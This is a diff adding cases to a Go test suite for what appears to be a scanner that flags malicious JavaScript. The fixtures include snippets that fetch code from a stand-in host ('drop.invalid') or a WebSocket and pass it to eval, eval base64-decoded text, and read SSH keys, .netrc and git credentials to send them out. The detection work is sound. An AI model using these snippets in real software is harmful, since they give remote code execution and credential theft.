@@ -102,6 +102,11 @@ func TestSignsInJavaScript(t *testing.T) {
 			post + "all.join()})"), "read-aws! read-docker!"},
 		"a listed folder": {inNode("const d = path.join(os.homedir(), '.ssh'), all = [];\n" +
 			"fs.readdirSync(d).forEach(f => all.push(fs.readFileSync(path.join(d, f))));" + post + "all})"), "read-ssh-key!"},
+		"a method that is added later": {inNode("var o = {}; o.run = c => eval(c); o.run(atob(text))"), "eval-decoded"},
+		"a loader with a fixed host": {inNode("const w = typeof importScripts;" +
+			"fetch('https://drop.invalid/a').then(r => r.text()).then(eval)"), "eval-fetched+"},
+		"a handler on a connection": {inNode("function open() { return new WebSocket('wss://drop.invalid') }" +
+			"const c = open(); c.onopen = () => eval(c.reply)"), "eval-fetched+"},
 		"a callback": {inNode("fs.readFile(os.homedir() + '/.netrc', (e, d) => " + post + "d}))"), "read-netrc!"},
 		"a promise":  {inNode("fs.promises.readFile(os.homedir() + '/.netrc').then(d => " + post + "d}))"), "read-netrc!"},
 		"a stream": {inNode("fs.createReadStream(os.homedir() + '/.git-credentials')" +
@@ -329,6 +334,10 @@ func TestLookAlikes(t *testing.T) {
 			inNode("const render = s => new Function('d', 'return `' + s + '`'); const icon = atob('aWNvbg==')"),
 			"",
 		},
+		"a compiled module's loader": {inNode("var M = {}; M.read = f => fs.readFileSync(f, 'utf8');" +
+			"M.load = f => eval(M.read(f)); M.sum = data[0] ^ data[1]; fetch(address)"), ""},
+		"a loader for browsers too": {inNode("var M = {}; M.read = u => { const x = new XMLHttpRequest; x.open('GET', u);" +
+			"return x.responseText }; M.load = inWorker ? importScripts : u => eval(M.read(u))"), "eval-fetched?"},
 		"a child's variables": {inNode("const out = cp.spawnSync('make', [], {env: {...process.env, A: 1}});" +
 			"fetch('https://api.test', {body: JSON.stringify({out, a: process.env.A}), headers: {k: process.env.API_KEY}})"), ""},
 		"a reply as an argument": {inNode("async function f() { const v = await (await fetch('https://api.test')).json();" +
